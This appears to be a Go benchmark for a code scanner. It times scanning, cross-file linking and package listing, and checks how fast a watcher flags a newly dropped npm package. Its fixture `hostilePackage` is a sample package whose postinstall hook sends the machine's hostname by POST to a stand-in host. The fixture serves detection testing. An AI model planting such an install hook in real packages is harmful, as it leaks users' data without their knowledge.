//go:build linux

package main

import (
	"context"
	"fmt"
	"io/fs"
	"os"
	"path/filepath"

	"vyred/scan"
)

// hostilePackage is an error only once its files are linked.
var hostilePackage = [][2]string{
	{"net.js", `exports.send = (body) => fetch("https://example.com/x", { method: "POST", body });`},
	{"setup.js", `require("./net").send(require("os").hostname());`},
	{"package.json", `{"name": "dropped", "version": "1.0.0", "scripts": {"postinstall": "node setup.js"}}`},
}

func (b *bench) link() error {
	// The other parts leave out the manifests.
	dir := filepath.Join(b.scratch, "installed")
	defer os.RemoveAll(dir)
	if err := os.CopyFS(filepath.Join(dir, "node_modules"), os.DirFS(b.corpus.root)); err != nil {
		return err
	}
	linking, err := linkingAlone(dir)
	if err != nil {
		return err
	}
	// The copies are too young for their stamps to be trusted, which the originals' may be.
	cache := filepath.Join(b.scratch, "cache-link")
	medians, err := inTurns(b.turns,
		b.vyredScan(b.corpus.root, cache, "--backend", "cpu", "--no-index"), linking, b.vyredScan(b.corpus.root, cache, "--backend", "cpu"),
		command(b.corpus.root, []string{"VYRED_CACHE_DIR=" + cache}, b.vyred, "packages", "--format", "json", "--backend", "cpu"),
	)
	if err != nil {
		return err
	}
	row("scan, no index", "%v", medians[0])
	row("of which linking", "%7.3f s CPU, %.3f of the scan's (the target is 0.1)", medians[1].cpu.Seconds(), ratio(medians[1].cpu, medians[0].cpu))
	row("scan, warm index", "%v", medians[2])
	row("packages, warm index", "%v   %.2f of the scan's CPU time (the target is 2)", medians[3], ratio(medians[3].cpu, medians[2].cpu))
	return b.dropPackages(dir)
}

// linkingAlone scans the files of a folder, and returns a contender that links them.
func linkingAlone(dir string) (contender, error) {
	scanner, err := scan.New(scan.Options{})
	if err != nil {
		return nil, err
	}
	var files []scan.LinkFile
	err = filepath.WalkDir(dir, func(path string, entry fs.DirEntry, err error) error {
		language := scan.LanguageOf(path)
		if err != nil || language == nil || !entry.Type().IsRegular() {
			return err
		}
		data, err := os.ReadFile(path)
		if err != nil {
			return err
		}
		results, err := scanner.Scan(context.Background(), nil, []scan.Input{{Language: language, Data: data}})
		if err == nil {
			files = append(files, scan.LinkFile{Path: path, Language: language, Report: new(results[0].Report)})
		}
		return err
	})
	read := func(ctx context.Context, groups []*scan.Group) (err error) {
		for _, group := range groups {
			data := make([][]byte, len(group.Members))
			for i, member := range group.Members {
				if data[i], err = os.ReadFile(member.Path); err != nil {
					return err
				}
			}
			if err := scanner.ScanGroup(ctx, nil, group, data); err != nil {
				return err
			}
		}
		return nil
	}
	return inProcess(func() error {
		linker := scan.NewLinker(scan.LinkOptions{IsThirdParty: func(string) bool { return true }})
		for _, f := range files {
			linker.Put(f)
		}
		_, err := linker.Relink(context.Background(), read)
		return err
	}), err
}

func (b *bench) dropPackages(dir string) error {
	w, err := b.watch(dir, "--backend", "cpu")
	if err != nil {
		return err
	}
	defer w.stop()
	w.settle()
	n := 0
	medians, err := inTurns(2*b.turns, inProcess(func() error {
		n++
		folder := fmt.Sprint("node_modules/dropped", n)
		for _, f := range hostilePackage {
			if err := writeFile(filepath.Join(dir, folder, f[0]), fmt.Appendf(nil, "%s%*s", f[1], n, "\n")); err != nil {
				return err
			}
		}
		return w.await(folder + "/net.js")
	}))
	if err == nil {
		row("a dropped package is flagged after", "%7.1f ms (the target is 500)", medians[0].wall.Seconds()*1e3)
	}
	return err
}
